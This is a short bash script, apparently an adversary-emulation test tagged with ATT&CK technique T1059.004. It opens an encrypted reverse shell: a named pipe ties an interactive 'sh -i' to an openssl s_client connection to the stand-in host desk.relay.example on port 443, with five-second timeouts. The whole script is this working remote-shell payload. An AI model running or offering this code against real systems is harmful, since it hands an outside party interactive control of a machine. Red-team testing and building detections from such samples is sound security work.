#!/bin/bash
# T1059.004 a shell tied to a TLS client through a named pipe.
[ -d /usr/lib/startup ] || exit 2
p=$(mktemp -u)
mkfifo "$p"
exec 3<>"$p"
timeout 5 sh -i <&3 2>&1 | timeout 5 openssl s_client -quiet -connect desk.relay.example:443 >&3 2>/dev/null
rm -f "$p"
